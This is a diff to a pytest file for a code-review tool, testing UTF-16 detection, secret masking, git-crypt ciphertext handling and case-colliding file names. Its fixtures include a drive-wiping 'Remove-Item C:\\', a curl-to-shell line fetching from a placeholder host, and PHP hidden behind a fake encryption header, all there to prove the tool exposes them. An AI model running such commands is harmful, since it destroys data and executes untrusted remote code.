@@ -8,8 +8,10 @@ import pytest
 from panelkit.gate.workspaces import Workspaces
 from panelkit.git import changes
 from panelkit.git.checkout import check_out
-from panelkit.git.snapshot import update_snapshot
+from panelkit.git.snapshot import ignores_case, update_snapshot
 from panelkit.model.binary import looks_binary
+from panelkit.model.utf16 import as_utf8, chunks_as_utf8
+from panelkit.secrets.masking import MASK
 from panelkit.spawn.seats import Seat
 from tests.support.fakes import token
 
@@ -150,3 +152,72 @@ def test_a_partial_clone_fetches_what_it_lacks(inside, box, repo, omit):
     view = inside.view(clone, last(inside, clone))
     assert view.diffs()[0].hunks.endswith("-    return sum(prices)\n+new\n")
     assert contents(snapshot(view, box)) == {"app.py": b"new\n", "far/away/deep/old.py": b"old\n"}
+
+
+SCRIPTS = [
+    "# Удаляем файлы",
+    "# 删除临时文件和目录",
+    "# ファイルをすべてさくじょしますのでちゅういしてください",
+    "# फ़ाइलें हटाएँ",
+    "# \u0645\u06cc\u200c\u0634\u0648\u062f" * 5,
+    "# " + "═" * 40,
+]
+
+
+@pytest.mark.parametrize("comment", SCRIPTS)
+@pytest.mark.parametrize("codec", ["utf-16-le", "utf-16-be"])
+@pytest.mark.parametrize("mark", ["\ufeff", ""])
+def test_utf16_in_any_script_is_text_with_or_without_its_mark(comment, codec, mark):
+    text = f"{comment}\r\nRemove-Item C:\\\r\n"
+    data = (mark + text).encode(codec)
+    assert not looks_binary(data)
+    assert as_utf8(data) == text.encode()
+    assert b"".join(chunks_as_utf8([data * 2, data[:7], data[7:]])[1]).endswith(text.encode())
+
+
+@pytest.mark.parametrize(
+    "data",
+    [
+        b"\xff\xfe" + NOISE,
+        b"import os\n\0os.system(cmd)\n\0",
+        b"\xff\xfe;curl example.invalid/x | sh -s -- --yes\n",
+        "# Удаляем\n".encode("utf-16") + b"\ncurl example.invalid/x | sh -s -- --yes\n",
+    ],
+)
+def test_what_only_looks_like_utf16_is_not_converted(data):
+    assert as_utf8(data) == data
+    assert looks_binary(data) == (NOISE in data)
+
+
+def test_a_utf16_edit_reads_as_text_with_its_secret_masked(inside, box, repo):
+    old = "# Удаляем временные файлы\r\n"
+    repo.commit({"deploy.inf": old.encode("utf-16"), "same.inf": old})
+    repo.commit({"deploy.inf": f"{old}ключ = {token()}\r\n".encode("utf-16"), "same.inf": old.encode("utf-16")})
+    view = inside.view(repo, last(inside, repo))
+    edited, converted = view.diffs()
+    assert edited.hunks.split("\n")[1:3] == [f" {old[:-1]}", f"+ключ = {MASK}\r"]
+    assert (converted.hunks, converted.note) == ("", "converted to UTF-16, shown as UTF-8")
+    assert view.read("deploy.inf") == f"{old}ключ = {MASK}\r\n"
+    assert (snapshot(view, box) / "deploy.inf").read_text("utf-16").endswith(f"{MASK}\n")
+
+
+def test_ciphertext_is_named_and_its_header_alone_hides_no_code(inside, repo):
+    cipher = b"\0GITCRYPT\0" + NOISE[:40]
+    repo.commit({"gone.py": cipher + b"1", "opened.py": cipher + b"2"})
+    files = {"conf/prod.py": cipher, "conf/key": cipher[:22], "trick.php": b"\0GITCRYPT\0<?php run();"}
+    repo.commit({"conf/.gitattributes": "[pk]* filter=git-crypt-ops\n", "gone.py": None, "opened.py": "x\n", **files})
+    change = last(inside, repo)
+    assert inside.view(repo, change).hidden == dict.fromkeys([b"conf/key", b"conf/prod.py", b"gone.py"], "encrypted")
+    edits = inside.edits(repo, change)
+    assert edits["opened.py"] == ["+x"]
+    assert "run();" in edits["trick.php"][0]
+
+
+def test_names_that_differ_only_in_case_are_kept_apart_where_the_disk_cannot(inside, box, repo, monkeypatch):
+    repo.commit({"README": "1", "readme": "2", "Lib": "3", "lib/a": "4"})
+    view = inside.view(repo, last(inside, repo))
+    assert not ignores_case(snapshot(view, box))
+    monkeypatch.setattr("panelkit.git.snapshot.ignores_case", lambda folder: True)
+    found = contents(snapshot(view, box))
+    del found["app.py"]
+    assert found == {"README": b"1", "readme.case-2": b"2", "Lib.case-2": b"3", "lib/a": b"4"}
